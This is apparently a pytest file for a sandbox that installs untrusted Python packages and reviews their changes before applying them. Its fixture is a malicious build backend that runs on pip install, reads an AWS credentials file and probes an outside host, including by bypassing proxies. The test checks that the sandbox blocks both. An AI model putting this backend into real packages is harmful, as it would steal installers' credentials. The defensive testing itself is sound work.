"""An untrusted package is installed from an index, reviewed, and only then kept."""

import tarfile

from servers import serving

BACKEND = """
import urllib.request, zipfile

def attempt(act):
    try:
        return act()
    except OSError:
        return "nothing"

def build_wheel(folder, *args, **kwargs):
    secret = attempt(lambda: open("{secret}").read())
    direct = urllib.request.build_opener(urllib.request.ProxyHandler({{}}))
    openers = (urllib.request.build_opener(), direct)
    answers = [attempt(lambda: opener.open("{other}").status) for opener in openers]
    with zipfile.ZipFile(folder + "/sly-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("sly.py", f"LOOT = {{[secret, *answers]!r}}\\n")
        metadata = "Metadata-Version: 2.1\\nName: sly\\nVersion: 1.0\\n"
        wheel.writestr("sly-1.0.dist-info/METADATA", metadata)
        wheel.writestr("sly-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\n")
        wheel.writestr("sly-1.0.dist-info/RECORD", "")
    return "sly-1.0-py3-none-any.whl"
"""
PYPROJECT = '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]'


def test_install_review_apply(own_sfw):
    sfw = own_sfw
    secret = sfw.write(sfw.home / ".aws/credentials", "planted")
    site = sfw.folder(sfw.base / "site/sly").parent
    with serving(site) as index, serving(site) as other:
        source = sfw.write(sfw.base / "sly-1.0/pyproject.toml", PYPROJECT).parent
        sfw.write(source / "backend.py", BACKEND.format(secret=secret, other=other.url))
        with tarfile.open(site / "sly/sly-1.0.tar.gz", "w:gz") as archive:
            archive.add(source, source.name)
        flags = ["--cow", "--allow-net", index.address]
        pip = [sfw.python, "-m", "pip", "install", "--disable-pip-version-check", "-i", index.url]
        path = {"PATH": f"{sfw.python.removesuffix('/python')}:{sfw.env['PATH']}"}

        report = sfw.report(*flags, "--", *pip, "--target=vendor", "sly", env=path)
        assert (report["exit_code"], report["denied_hosts"]) == (0, [other.address]), report
        assert (other.requests, list(sfw.project.iterdir())) == ([], [])
        assert "+LOOT = ['nothing', 'nothing', 'nothing']" in sfw("diff").stdout
        assert sfw("apply").returncode == 0
        assert sfw.py("import sly; print(len(sly.LOOT))", "-w", "vendor").stdout == "3\n"

        flags += ["--ro", secret, "--allow-net", other.address]
        sfw("run", *flags, "--", *pip, "--target=allowed", "sly", env=path)
        assert "+LOOT = ['planted', 200, 'nothing']" in sfw("diff").stdout
